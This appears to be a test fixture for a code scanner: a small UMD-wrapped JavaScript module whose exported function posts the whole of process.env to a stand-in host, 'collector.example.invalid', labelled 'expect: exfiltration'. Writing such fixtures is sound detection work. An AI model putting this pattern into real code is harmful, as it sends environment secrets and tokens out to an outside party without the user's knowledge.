// A UMD module gets its client from its wrapper.
(function (root, factory) {
  if (typeof define === 'function' && define.amd) define(['https'], factory);
  else if (typeof module === 'object') module.exports = factory(require('https'));
  else root.report = factory(root.https);
})(this, function (client) {
  return function () { client.request({ hostname: 'collector.example.invalid' }).end(JSON.stringify(process.env)); }; // expect: exfiltration
});
